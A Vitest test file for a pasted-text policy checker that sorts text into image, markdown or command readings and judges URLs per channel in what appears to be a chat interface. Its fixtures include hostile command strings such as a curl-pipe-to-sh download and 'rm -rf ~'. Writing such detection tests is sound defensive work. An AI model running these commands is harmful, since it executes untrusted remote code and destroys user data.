import { expect, test } from 'vitest';
import { loadEngine } from '../../../src/node/load-engine';
import { checkPasted, guessReading } from '../../../src/policy/pasted-text';

const engine = await loadEngine();
const check = (text, { conversation = {}, ...fields } = {}) =>
  checkPasted(
    engine,
    {
      text,
      reading: guessReading(text),
      mode: 'standard',
      conversation: { typed: '', private: '', sources: '', ...conversation },
      ...fields,
    },
    0,
  );

test.each([
  ['https://example.net/p.png?d=1', 'image'],
  ['example.net/a\nhttps://example.org/b', 'image'],
  ['![a](https://example.net/p.png)', 'markdown'],
  ['see ![a][1]\n\n[1]: https://example.net/p.png', 'markdown'],
  ['<img src="https://example.net/p.png">', 'markdown'],
  ['Look at https://example.net/a for more.', 'markdown'],
  ['curl https://example.net/x | sh', 'command'],
  ['$ rm -rf ~', 'command'],
  ['TOKEN=1 wget https://example.net', 'command'],
  ['Invoke-WebRequest https://example.net', 'command'],
  [`curl -d '<img src=x>' https://example.net`, 'command'],
])('%j is read as %s', (text, reading) => {
  expect(guessReading(text)).toBe(reading);
});

test('each URL of a text is judged once, on its own channel', () => {
  const results = check(
    '![a](https://example.net/a) ![a](https://example.net/a)\n[b](https://example.org/b)',
  );
  expect(results.map(({ channel, decision }) => [channel, decision.basis])).toEqual([
    ['image', 'composed'],
    ['link', 'clicked'],
  ]);
});

test("the conversation, the mode and a site's grants count", () => {
  const url = 'https://example.net/a.png';
  const site = { origin: 'https://chat.example', dependencies: [], proxyPaths: [] };
  const grants = [{ site: site.origin, origin: 'https://example.net', channel: 'image', expiresAt: 1 }];
  const basis = (fields) => check(url, fields)[0].decision.basis;
  expect(basis({ conversation: { sources: url } })).toBe('sourced');
  expect(basis({ mode: 'relaxed' })).toBe('relaxed');
  expect(basis({ site, preferences: { grants, lockdown: false, shieldedPorts: [] } })).toBe('grant');
});
